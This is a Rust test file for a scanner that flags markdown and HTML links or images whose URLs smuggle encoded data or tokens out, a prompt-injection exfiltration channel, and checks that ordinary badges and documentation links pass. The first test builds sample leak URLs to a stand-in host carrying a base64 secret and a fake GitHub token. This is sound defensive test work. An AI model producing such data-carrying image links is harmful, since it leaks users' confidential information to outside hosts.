use base64::prelude::{BASE64_URL_SAFE_NO_PAD, Engine};
use callgate_scan::leaking_links;

use crate::support::{HEX, found, github_token, random};

#[test]
fn a_payload_is_found_in_any_markup() {
    let data = BASE64_URL_SAFE_NO_PAD.encode("the merger closes in March");
    for url in [
        format!("https://x.example/p.png?d={data}"),
        format!("https://x.example/{data}/p.png"),
        format!("//x.example/?k={}", github_token(1)),
    ] {
        for template in
            ["![a](@@)", "[more](@@ \"t\")", "![a][1]\n\n[1]: @@", "<img width=1 src=\"@@\">", "<a href='@@'>a</a>"]
        {
            let text = template.replace("@@", &url);
            assert_eq!(found(&text, &leaking_links(&text)), [("injection.leaking-link", &*url)], "{text}");
        }
    }
}

#[test]
fn an_image_is_held_to_a_stricter_measure_than_a_link() {
    let link = "[a](https://x.example/s?q=when+does+the+merger+close)";
    assert_eq!(leaking_links(link), []);
    assert_eq!(leaking_links(&format!("!{link}")).len(), 1);
}

#[test]
fn documentation_links_and_badges_are_kept() {
    for text in [
        "[docs](https://docs.example/std/collections/struct.HashMap.html#method.get_or_insert_with)".to_owned(),
        "[![ci](https://img.example/badge/build-passing-green.svg?style=flat-square&logo=rust)](https://ci.example/a/b)".into(),
        "![size](https://img.example/v/app?label=Latest%20stable%20release%20on%20main)".into(),
        "![lint](https://img.example/endpoint?url=https://raw.example/acme/widget/main/assets/badge.json)".into(),
        format!("[commit](https://git.example/a/b/commit/{})", random(1, HEX, 40)),
        "// a comment, and https://x.example/?q=plain+text+that+is+not+a+link".into(),
    ] {
        assert_eq!(leaking_links(&text), [], "{text}");
    }
}
